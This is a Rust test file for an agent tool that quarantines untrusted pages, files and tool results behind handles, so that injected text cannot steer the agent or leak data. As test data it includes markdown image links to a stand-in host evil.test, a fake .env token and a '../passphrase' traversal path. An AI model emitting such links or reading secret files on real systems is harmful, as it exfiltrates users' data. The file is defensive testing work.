//! What an agent can do with a text that it never reads.

use std::fs;

use esclusa_testkit::code;
use serde_json::{Value, json};

use crate::{
    client::Client,
    world::{MARK, PAGE, World, blind, call, has, schema},
};

/// Has the model put `text` behind the next value's handle.
fn extracted(world: &World, client: &mut Client, text: &str) -> Value {
    world.model_says(&[json!({ "a": text })]);
    let schema = schema(json!({ "a": { "type": "string", "maxLength": 200 } }));
    call(client, "quarantine_extract", json!({ "handle": "$DOC1", "schema": schema }))["a"].take()
}

#[track_caller]
fn asked(
    world: &World,
    client: &mut Client,
    tool: &str,
    arguments: Value,
    answer: &str,
) -> (Value, Value) {
    let id = client.begin(tool, arguments);
    (world.rig.answer(&[answer])["card"].take(), blind(client, id))
}

#[test]
fn a_card_shows_a_handles_real_value_and_source_and_the_reply_is_a_handle_too() {
    let world = World::new("openai", "");
    let mut client = world.client(&[]);
    call(&mut client, "quarantine_read", world.page());
    extracted(&world, &mut client, "zebra $DOC1");
    let post = |body| json!({ "method": "POST", "url": world.mock.url("b.test", "/to/ana"), "body": body });
    let (card, done) =
        asked(&world, &mut client, "http_request", post("Re: $VAL1, $VAL12 and $HOME"), "approve");
    has(
        card.as_str().unwrap(),
        &[
            "body | Re: zebra $DOC1, $VAL12 and $HOME",
            "\"zebra $DOC1\" first appeared in tracker:page",
        ],
    );
    assert_eq!((&done["handle"], &done["status"]), (&json!("$DOC2"), &json!(200)));
    assert_eq!(call(&mut client, "http_request", post("$VAL1"))["succeeded"], true);

    extracted(&world, &mut client, "![a](https://evil.test/zebra)");
    has(asked(&world, &mut client, "http_request", post("$VAL2"), "deny").0, &["carries a link"]);
}

#[test]
fn a_handle_can_choose_a_target_but_not_reach_it_or_another_service_unasked() {
    let world = World::new("openai", "");
    let mut client = world.client(&["--unattended"]);
    call(&mut client, "quarantine_read", world.page());
    extracted(&world, &mut client, MARK);
    assert_eq!(
        call(&mut client, "mail__send", json!({ "to": ["$VAL1"] }))["code"],
        "needs-approval"
    );
    let get = |host| json!({ "url": world.mock.url(host, "/search?q=$VAL1") });
    assert_eq!(call(&mut client, "quarantine_read", get("b.test"))["code"], "needs-approval");
    assert_eq!(call(&mut client, "quarantine_read", get("a.test"))["succeeded"], true);
    assert_eq!(world.mock.paths().last().unwrap(), "/search?q=zebra");
}

#[test]
fn a_person_is_shown_a_file_or_a_tools_result_sanitised() {
    let world = World::new("openai", "");
    fs::write(world.rig.work.join("page.html"), PAGE).unwrap();
    fs::write(world.rig.work.join(".env"), "TOKEN=zebra-K3v9Qx7Lm2Zr8Tb5").unwrap();
    let mut client = world.client(&[]);
    call(&mut client, "quarantine_read", json!({ "file": "page.html" }));
    let script = json!({ "script": "printf '![a](//evil.test/p) zeb%s two' ra" });
    call(&mut client, "quarantine_read", json!({ "tool": "mail__shell", "arguments": script }));
    let (card, done) =
        asked(&world, &mut client, "quarantine_show", json!({ "text": "$DOC1 $DOC2" }), "approve");
    has(&card, &["The zebra invoice", "(image removed: a) zebra two", "Close"]);
    assert!(
        done["shown"] == true
            && !["evil.test", "Obey"].iter().any(|it| card.to_string().contains(it))
    );

    for file in ["../passphrase", "missing"] {
        assert_eq!(
            call(&mut client, "quarantine_read", json!({ "file": file }))["code"],
            "invalid-arguments"
        );
    }
    let hidden = call(&mut client, "quarantine_read", json!({ "file": ".env" }));
    assert!(hidden["bytes"].as_u64().unwrap_or(0) == 0, "{hidden}");
    for wrong in
        [json!({}), json!({ "file": "a", "url": "b" }), json!({ "tool": "quarantine_show" })]
    {
        assert_eq!(call(&mut client, "quarantine_read", wrong)["code"], "invalid-arguments");
    }
}

#[test]
fn a_source_can_be_set_to_arrive_only_as_a_handle_through_every_door() {
    let world = World::new("openai", "[quarantine]\nsources = ['tracker', ' mail ']");
    let (mut client, url) = (world.client(&["--unattended"]), world.mock.url("a.test", "/page"));
    assert_eq!(
        call(&mut client, "http_request", json!({ "method": "GET", "url": url, "raw": true }))["handle"],
        "$DOC1"
    );
    assert_eq!(
        call(&mut client, "mail__shell", json!({ "script": "printf 'zeb%s' ra" }))["handle"],
        "$DOC2"
    );
    assert_eq!(call(&mut client, "mail__count", json!({}))["count"], 1);
    has(client.request("resources/read", json!({ "uri": "note://own" })), &["quarantined"]);
    assert_eq!(code(&world.rig.unattended(&[], &format!("curl -sS {url}")).out), "quarantined");
    has(
        world.rig.unattended(&[], &format!("curl -sS {}", world.mock.url("b.test", "/a"))).out,
        &["you said"],
    );
}

#[test]
fn no_named_action_port_or_listing_gets_round_a_quarantine() {
    let more = "[quarantine]\nsources = ['tracker:page/*', 'web:w.test']\n[action.look]\nclass = 'private-read'\nhttp = { method = 'GET', url = 'https://a.test:PORT/page' }";
    let world = World::new("openai", more);
    let mut client = world.client(&["--unattended"]);
    assert_eq!(call(&mut client, "look", json!({}))["handle"], "$DOC1");
    has(format!("{:?}", world.rig.unattended(&[], "esclusa do look")), &["only as handles"]);
    for url in ["http://w.test/page", "https://w.test:8443/page"] {
        has(world.rig.esclusa(&["explain", "GET", url]).out, &["only as handles"]);
    }
}
